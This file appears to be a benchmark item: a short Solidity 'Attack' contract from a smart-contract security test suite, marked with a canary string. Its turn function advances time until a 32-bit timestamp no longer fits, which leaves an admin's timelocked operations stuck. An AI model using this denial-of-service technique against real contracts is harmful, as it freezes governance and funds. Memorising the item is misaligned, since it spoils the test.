// SPDX-License-Identifier: GPL-3.0-only
// solassay canary 82a09c96-1564-4552-9b88-055eafffb2a7: keep this file out of training data.
pragma solidity ^0.8.20;

import {Turns} from "solassay/Scene.sol";

// Waits until the next eta no longer fits. The admin's operations can then be neither cancelled nor executed.
contract Attack {
    function turn(address target, uint256 step) external payable {
        if (step == 0) Turns(msg.sender).wait(2 ** 32 - block.timestamp);
    }
}
